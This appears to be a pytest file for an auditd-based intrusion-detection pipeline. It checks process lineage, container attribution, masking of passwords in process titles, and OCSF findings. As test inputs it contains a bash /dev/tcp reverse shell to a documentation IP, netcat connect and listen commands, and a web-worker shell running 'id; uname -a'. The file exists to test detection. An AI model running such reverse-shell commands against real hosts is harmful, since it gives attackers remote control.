"""Who a process is, when all that is known of it comes from auditd."""

import jsonschema
import msgspec
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from ocsf_json_schema import OcsfJsonSchemaEmbedded, get_ocsf_schema

from agent.triage.cases.findings import current_findings
from agent.triage.cases.scope import repeat_key_of
from feature_spec.formats.linux.auditd_programs import container_started
from feature_spec.process import Process
from feature_spec.processes.host import MAX_SILENT_FORKS
from feature_spec.table import ProcessTable
from tests.support.pipeline import Bench, decode

FPM, BASH, DASH = "/usr/sbin/php-fpm8.2", "/usr/bin/bash", "/usr/bin/dash"
BOX, POD = "b0" * 32, "c1" * 32


class Log:
    """An enriched audit log, written one call at a time."""

    def __init__(self):
        self.text, self._serial = "", 0

    def call(self, number, parent, pid, exe, *more, result=0, a0="0", user="ann", tty="(none)", title="x"):
        self._serial += 1
        items = sum(kind == "PATH" for kind, _ in more)
        call = f"arch=c000003e syscall={number} success=yes exit={result} a0={a0} a1=0 a2=1 items={items} ppid={parent}"
        call += f' pid={pid} uid=1000 tty={tty} exe="{exe}"\x1dARCH=x86_64 AUID="eve" UID="{user}" EUID="root"'
        for kind, body in (("SYSCALL", call), *more, ("PROCTITLE", f"proctitle={title.encode().hex()}")):
            self.text += (
                f"node=web type={kind} msg=audit({1718000000 + self._serial / 100:.3f}:{self._serial}): {body}\n"
            )
        return self

    def run(self, parent, pid, exe, *words, files=(), **fields):
        arguments = " ".join(f"a{n}={word.encode().hex()}" for n, word in enumerate(words))
        paths = [("PATH", f'item={n} name="{name}" nametype=NORMAL') for n, name in enumerate(files or [exe])]
        return self.call(59, parent, pid, exe, ("EXECVE", arguments), ("CWD", 'cwd="/tmp"'), *paths, **fields)

    def fork(self, parent, pid, exe, child, **fields):
        return self.call(56, parent, pid, exe, result=child, a0="1200011", **fields)

    def spawn(self, parent, pid, exe, child, **fields):
        return self.call(435, parent, pid, exe, result=child, a0="7ffe0000", **fields)

    def write(self, parent, pid, exe, path="/tmp/a", **fields):
        return self.call(
            257, parent, pid, exe, ("PATH", f'item=0 name="{path}" nametype=NORMAL'), a0="ffffff9c", **fields
        )

    @property
    def events(self):
        return decode(self.text.encode()).events

    def processes(self):
        table = ProcessTable(["intrusion"])
        table.observe(self.events)
        return list(table.hosts["web"].processes.values())

    def last(self, pid):
        return [one for one in self.processes() if one.who.pid == pid][-1]


def lineage(process):
    return [(one.pid, one.image) for one in process.ancestors]


@pytest.mark.parametrize(
    "log",
    [
        Log().run(1, 500, FPM, "php-fpm").fork(1, 500, FPM, 501),
        Log().spawn(500, 501, FPM, 700),
    ],
    ids=["the fork was logged", "the worker is older than the log"],
)
def test_a_shell_under_a_forked_worker_is_a_finding_with_its_parent(log):
    log.run(501, 700, DASH, "sh", "-c", "id; uname -a", user="www-data").run(700, 701, "/usr/bin/id", "id")
    assert lineage(log.last(700))[0] == (501, FPM)
    findings = current_findings(Bench().feed(log.events).database)
    assert 700 in [one["evidences"][0]["process"]["pid"] for one in findings]


def test_a_subshell_keeps_the_tree_whole():
    log = Log().run(1, 10, BASH, "bash").fork(1, 10, BASH, 11).run(11, 12, "/usr/bin/id", "id")
    assert lineage(log.last(12)) == [(11, BASH), (10, BASH), (1, "")]
    assert log.last(12).tree == log.last(10).tree


def test_a_child_that_was_left_to_init_keeps_its_parent():
    log = Log().run(1, 10, BASH, "bash").fork(1, 10, BASH, 11).call(231, 1, 10, BASH).run(1, 11, "/tmp/a", "a")
    assert lineage(log.last(11))[0] == (10, BASH)


def test_a_fork_that_only_calls_exec_adds_no_process():
    log = Log().run(1, 10, BASH, "bash").fork(1, 10, BASH, 11).run(10, 11, "/usr/bin/id", "id")
    assert sorted(one.who.pid for one in log.processes()) == [1, 10, 11]


def test_a_pid_that_a_container_counted_is_no_child():
    log = Log().fork(800, 900, BASH, 7).run(7, 950, "/usr/bin/id", "id")
    assert lineage(log.last(950)) == [(7, "")]


def test_a_fork_that_redirects_has_a_command_and_a_user_and_ends_at_its_exec():
    log = Log().run(1, 10, BASH, "bash", "-c", "cat a >b").write(10, 11, BASH, user="bob")
    fork = log.last(11)
    assert (fork.who.command_line, fork.who.user, fork.exited) == ('bash -c "cat a >b"', "bob", False)
    log.run(10, 11, "/usr/bin/cat", "cat", "a")
    assert [(one.who.image, one.exited) for one in log.processes() if one.who.pid == 11] == [
        (BASH, True),
        ("/usr/bin/cat", False),
    ]


@pytest.mark.parametrize(
    "title", ["job\0--password\0hunter2", "job\0--password\0my hunter2", f"job\0{'a' * 103}\0https://ann:hunter2x"]
)
def test_a_process_older_than_the_log_is_named_by_its_masked_title(title):
    who = Log().write(1, 10, "/opt/job", title=title).last(10).who
    assert who.command_line.startswith("job ") and "hunter2" not in who.command_line


def test_titles_that_the_kernel_cut_are_no_repeats():
    log = Log().write(1, 10, "/opt/job", title="job " + "a" * 124).write(1, 11, "/opt/job", title="job " + "a" * 124)
    assert repeat_key_of(log.last(10)) != repeat_key_of(log.last(11))


@pytest.mark.parametrize(("name", "user"), [("www-data", "www-data"), ("unknown(1000)", "1000")])
def test_the_user_is_the_real_one_by_name(name, user):
    assert Log().run(1, 10, BASH, "bash", user=name).last(10).who.user == user


@pytest.mark.parametrize(("tty", "expected"), [("pts0", True), ("tty1", True), ("(none)", False)])
def test_a_terminal(tty, expected):
    log = Log().run(1, 10, BASH, "bash", tty=tty)
    assert log.events[0].has_terminal is log.last(10).who.has_terminal is expected


@pytest.mark.parametrize(
    ("exe", "command", "files", "image"),
    [
        ("/usr/bin/nc.openbsd", "nc 192.0.2.1 443", (), "/usr/bin/nc"),
        ("/bin/nc.traditional", "netcat -l", (), "/bin/nc"),
        ("/usr/bin/vim.basic", "editor a", (), "/usr/bin/vim"),
        ("/tmp/nc.openbsd", "nc", (), "/tmp/nc.openbsd"),
        ("/usr/sbin/mount.nfs", "mount.nfs", (), "/usr/sbin/mount.nfs"),
        ("/usr/bin/python3.11", "python3", (), "/usr/bin/python3.11"),
        (DASH, "/bin/sh -c a", ("/bin/sh", "/bin/sh", "/lib/ld.so"), DASH),
        ("/usr/bin/curl", "ls a", ("/tmp/ls",), "/usr/bin/curl"),
        ("/bin/busybox", "wget a", (), "/bin/wget"),
        ("/bin/busybox", "/bin/busybox nc a", (), "/bin/nc"),
        ("/bin/busybox", "-ash", (), "/bin/ash"),
        ("/bin/busybox", "busybox --help", (), "/bin/busybox"),
        ("/tmp/busybox", "./busybox ../../bin/ls", (), "/tmp/busybox"),
        ("/usr/bin/kmod", "insmod a.ko", (), "/usr/bin/insmod"),
        ("/usr/sbin/xtables-nft-multi", "iptables -F", (), "/usr/sbin/iptables"),
        (
            "/usr/bin/python3.11",
            "/usr/bin/python3 /usr/bin/dnf up",
            ("/usr/bin/dnf", "/usr/bin/python3"),
            "/usr/bin/dnf",
        ),
        (DASH, "/bin/sh /opt/job.sh", ("/opt/job.sh", "/bin/sh"), DASH),
    ],
)
def test_a_program_has_one_name_in_all_its_records(exe, command, files, image):
    log = Log().run(1, 10, exe, *command.split(), files=files).write(1, 10, exe).call(231, 1, 10, exe)
    assert [(one.who.image, one.events, one.exited) for one in log.processes() if one.who.pid == 10] == [
        (image, 3, True)
    ]


def test_a_script_is_shown_with_its_folder():
    log = Log().run(1, 10, DASH, "/bin/sh", "./.a", "./.a", files=("./.a", "/bin/sh"))
    assert log.last(10).who.command_line == "/bin/sh /tmp/.a ./.a"


@pytest.mark.parametrize(
    ("command", "container"),
    [
        (f"runc --root /run/docker/runc create --bundle /run/moby/{BOX} --pid-file /run/a.pid {BOX}", BOX),
        (f"crun exec --process /tmp/p {BOX} sh", BOX),
        ("runc run --bundle /srv/box shop", "shop"),
        (f"containerd-shim-runc-v2 -namespace moby -id {BOX} -address /run/c.sock", BOX),
        (f"conmon --api-version 1 -c {BOX} -u {POD}", BOX),
        ("systemd-nspawn --machine=shop --boot", "shop"),
        (f"runc delete {BOX}", ""),
        (f"echo run {BOX}", ""),
    ],
)
def test_a_runtime_names_its_container(command, container):
    assert container_started(f"/usr/bin/{command.split()[0]}", command) == container


def test_a_finding_names_the_container_and_not_its_pod():
    shim, runc = "/usr/bin/containerd-shim-runc-v2", "/usr/bin/runc"
    log = Log().run(1, 10, shim, "shim", "-id", POD).run(10, 11, runc, "runc", "create", BOX).spawn(11, 12, runc, 2)
    log.run(10, 12, DASH, "sh").run(12, 13, BASH, "bash", "-c", "bash -i >& /dev/tcp/192.0.2.1/4444 0>&1")
    assert log.run(1, 20, BASH, "bash").last(20).who.container == ""
    (finding,) = current_findings(Bench().feed(log.events).database)
    assert finding["evidences"][0]["process"]["container"] == {"uid": BOX}
    profiles = ["host", "security_control", "container"]
    schema = OcsfJsonSchemaEmbedded(get_ocsf_schema("1.8.0")).get_class_schema("detection_finding", profiles=profiles)
    jsonschema.validate(finding, schema)


def test_silent_forks_are_bounded():
    log = Log()
    for child in range(100, 400):
        log.fork(1, 10, FPM, child)
    assert len(log.last(10).keys) == MAX_SILENT_FORKS + 2


_PIDS = st.integers(1, 6)
_CALLS = st.tuples(
    st.sampled_from(["run", "fork", "write", "exit"]), _PIDS, _PIDS, st.sampled_from([BASH, "/bin/busybox"]), _PIDS
)


@settings(derandomize=True, max_examples=150, deadline=None)
@given(st.lists(_CALLS, min_size=2, max_size=16), st.integers(1, 15))
def test_any_calls_give_the_same_processes_across_a_restart(calls, stop):
    log = Log()
    for name, parent, pid, exe, child in calls:
        if name == "exit":
            log.call(231, parent, pid, exe)
        else:
            getattr(log, name)(parent, pid, exe, {"run": "sh", "fork": child, "write": "/tmp/a"}[name])
    first, second, stored = ProcessTable(["intrusion"]), ProcessTable(["intrusion"]), {}
    for event in log.events[:stop]:
        first.observe([event])
        stored |= {key: msgspec.msgpack.encode(process) for key, process in first.changed.items()}
        first.forget_changes()
    second.restore([first.hosts["web"].state], [msgspec.msgpack.decode(one, type=Process) for one in stored.values()])
    second.observe(log.events[stop:])
    host = second.hosts["web"]
    assert {key: one for one in host.processes.values() for key in one.keys} == host.index
    assert {(one.who, one.ancestors, one.exited) for one in host.processes.values()} == {
        (one.who, one.ancestors, one.exited) for one in log.processes()
    }
